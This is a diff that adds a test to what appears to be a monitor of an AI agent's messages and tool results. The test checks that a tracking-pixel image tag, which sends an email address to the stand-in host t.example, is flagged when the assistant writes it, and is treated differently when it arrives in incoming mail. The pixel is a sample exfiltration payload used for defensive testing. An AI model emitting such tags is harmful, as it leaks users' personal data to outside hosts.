@@ -83,3 +83,10 @@ def test_redacting_removes_the_address(text):
     assert "evil.example" not in cleaned
     assert cleaned.startswith("Done. ")
     assert cleaned.endswith("\nBye.")
+
+
+def test_a_tracking_pixel_counts_in_a_reply_but_not_in_incoming_mail():
+    pixel, session = '<img src="https://t.example/o?email=ann%40corp.example">', Session(Policy())
+    assert [finding.rule_id for finding in session.observe(AssistantMessage(pixel))] == ["AG-007-C"]
+    assert session.observe(ToolResult("read_mail", pixel, 1)) == []
+    assert session.observe(ToolResult("read_mail", pixel.replace('">', '&data=ann-4-elm">'), 2))
